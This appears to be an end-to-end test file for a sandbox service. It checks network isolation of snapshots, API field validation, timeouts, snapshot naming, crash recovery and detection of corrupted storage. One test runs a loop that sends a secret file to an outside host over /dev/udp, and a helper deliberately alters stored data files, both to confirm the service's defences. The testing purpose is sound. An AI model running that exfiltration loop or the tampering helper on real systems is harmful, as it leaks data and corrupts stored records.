"""With default settings nothing leaks, nothing acknowledged is lost, and nothing wrong is served."""

import json

import pytest
from e2b import Sandbox
from e2e import DATA, error_of, eventually, run
from test_crash import KILL
from test_network import PUBLIC, fetch, world  # noqa: F401


def created(node, path="/v2/sandboxes", headers=None, **body):
    answer = node.api.post(path, json={"timeout": 3600} | body, headers=headers)
    assert answer.status_code == 201, answer.text
    return Sandbox.connect(answer.json()["sandboxID"])


def test_a_closed_sandboxs_snapshot_sends_nothing_whoever_starts_it(node, world, create):  # noqa: F811
    def arrived():
        return node.shell(f"curl -s {PUBLIC}/datagrams")

    closed = create(allow_internet_access=False)
    closed.files.write("file", "secret")
    sending = f"while :; do cat file >/dev/udp/{PUBLIC}/9; sleep .1; done"
    closed.commands.run(sending, background=True, timeout=0).disconnect()
    snapshot = closed.create_snapshot().snapshot_id
    closed.pause()
    # Each of these resumes the guest behind the scenes.
    created(node, templateID=snapshot, allowInternetAccess=False, memoryMB=256).kill()
    node.post(f"/v2/sandboxes/{closed.sandbox_id}/connect", 201, memory=False)
    closed.kill()

    # Older SDKs send true where their caller has said nothing.
    older_sdk = {"path": "/sandboxes", "headers": {"publisher": "e2b"}, "allow_internet_access": True}
    for silent in [{}, older_sdk]:
        with created(node, templateID=snapshot, **silent) as descendant:
            assert fetch(descendant, PUBLIC) == [None]
    assert arrived() == ""
    create(snapshot, allow_internet_access=True)
    eventually(lambda: "secret" in arrived())


def test_a_field_that_is_unknown_or_not_honoured_is_refused(node):
    for fields, words in [
        ({"allowInternetAcess": False}, ['"allowInternetAcess"', '"allowInternetAccess"']),
        ({"network": {"denyout": ["0.0.0.0/0"]}}, ['"network.denyout"', '"denyOut"']),
        ({"volumeMounts": [{"name": "a", "path": "/a", "readOnly": True}]}, ["volumeMounts.0.readOnly"]),
        ({"secure": False}, ["secure"]),
        ({"iam": {"role": "a"}}, ["iam"]),
    ]:
        refusal = error_of(node.api.post("/v2/sandboxes", json={"templateID": "base"} | fields), 400)
        assert all(word in refusal for word in words), refusal
    assert '"diskSizeMB"' in error_of(node.api.post("/sandboxes-cold", json={"image": "a", "diskMB": 1}), 400)
    sandbox = created(
        node, templateID="base", later=None, empty={}, mcp={"a": {}}, autoResume={"policy": "off"}
    )
    assert "wiat" in error_of(node.api.post(f"/sandboxes/{sandbox.sandbox_id}/pause?wiat=stored"), 400)


def test_an_sdks_sandbox_is_killed_at_its_timeout_on_the_older_route_too(node):
    by_sdk = created(node, "/sandboxes", {"publisher": "e2b"}, templateID="base")
    by_other = created(node, "/sandboxes", templateID="base")
    for sandbox in [by_sdk, by_other]:
        sandbox.set_timeout(0)
    eventually(lambda: [found["state"] for found in node.get("/v2/sandboxes")] == ["paused"])
    assert "timeout" in error_of(node.api.get(f"/sandboxes/{by_sdk.sandbox_id}"), 404)
    # E2B's CLI reads each line as JSON.
    lines = [json.loads(entry["line"]) for entry in node.get(f"/sandboxes/{by_sdk.sandbox_id}/logs")["logs"]]
    assert lines[-1] == {"level": "info", "logger": "node", "message": "its timeout ran out"}


def test_names_keep_their_owner_and_a_snapshot_outlives_its_tag(node, create, sandbox):
    taken = {}
    for owner in ["red", "blue"]:
        sandbox.files.write("owner", owner)
        taken[owner] = sandbox.create_snapshot(name=f"{owner}/task:v1").snapshot_id
    assert create("red/task:v1").files.read("owner") == "red"
    assert [found.snapshot_id for found in Sandbox.list_snapshots(name="red/task:v1").next_items()] == [
        taken["red"]
    ]
    error_of(node.api.get("/snapshots/task:v1"), 404)
    node.api.request(
        "DELETE", "/templates/tags", json={"name": "blue/task", "tags": ["v1"]}
    ).raise_for_status()
    assert node.get(f"/snapshots/{taken['blue']}")["names"] == []


def test_a_sandbox_that_dies_after_a_resume_leaves_its_pause_as_a_snapshot(node, create, sandbox):
    sandbox.files.write("/dev/shm/mark", "paused")
    sandbox.pause()
    sandbox.connect().files.write("/dev/shm/mark", "later")
    assert node.get("/snapshots", sandboxID=sandbox.sandbox_id) == []
    node.shell(f"kill -KILL {node.vmm_of(sandbox)}")
    path = f"/v2/sandboxes/{sandbox.sandbox_id}/connect"
    gone = eventually(lambda: node.api.post(path), lambda answer: answer.status_code == 404)
    assert f"kept as the snapshot {sandbox.sandbox_id}" in error_of(gone, 404)
    paused = node.api.post(f"/sandboxes/{sandbox.sandbox_id}/pause")
    assert f"kept as the snapshot {sandbox.sandbox_id}" in error_of(paused, 404)
    assert create(sandbox.sandbox_id).files.read("/dev/shm/mark") == "paused"


def rot(node, old, new, below="20M"):
    """Changes text in the node's layers as a failing disk would, and gives the files that had it."""
    program = f"""import os, sys
for path in sys.argv[1:]:
    before, data = os.stat(path), open(path, "rb").read()
    with open(path, "r+b") as file:
        file.write(data.replace(b"{old}", b"{new}"))
    os.utime(path, ns=(before.st_atime_ns, before.st_mtime_ns))"""
    files = node.shell(f"grep -l {old} $(find {DATA}/store/layers -name '*.lsmt' -size -{below})").split()
    node.shell(f"python3 -c '{program}' {' '.join(files)}; sync; echo 1 >/proc/sys/vm/drop_caches")
    return files


@pytest.mark.parametrize("place", ["/dev/shm/account", "account"], ids=["memory", "disk"])
@pytest.mark.parametrize("wait", ["synced", pytest.param("stored", marks=pytest.mark.full)])
def test_a_changed_byte_is_repaired_or_named_and_never_read(node, backing, create, place, wait):
    sandbox = create()
    path = f"/sandboxes/{sandbox.sandbox_id}"
    run(sandbox, f"printf BALANCE=%d 1000 >{place}; sync")
    node.post(f"{path}/pause?wait={wait}", 204, memory=place.startswith("/dev"))
    files = rot(node, "BALANCE=1000", "BALANCE=9000")
    layer = files[0].rpartition("/")[2].removesuffix(".lsmt")
    if wait == "stored":
        assert sandbox.connect().files.read(place) == "BALANCE=1000"
        assert not node.shell(f"grep -l BALANCE=9000 {' '.join(files)} || :")
        return
    resumed = node.api.post(f"/v2{path}/connect")
    if place.startswith("/dev"):
        assert layer in error_of(resumed, 500) and sandbox.get_info().state == "paused"
    else:
        assert "Input/output error" in run(sandbox, f"cat {place} 2>&1 || :")
        eventually(lambda: layer in node.log())
    checked = node.aenv("repo", "check", check=False)
    assert checked.returncode == 1 and layer in checked.stdout


@pytest.mark.full
def test_restart_waits_for_a_server_that_was_just_killed(node, sandbox):
    node.shell(KILL["server"])
    node.restart_server()
    assert run(sandbox, "echo alive") == "alive\n"
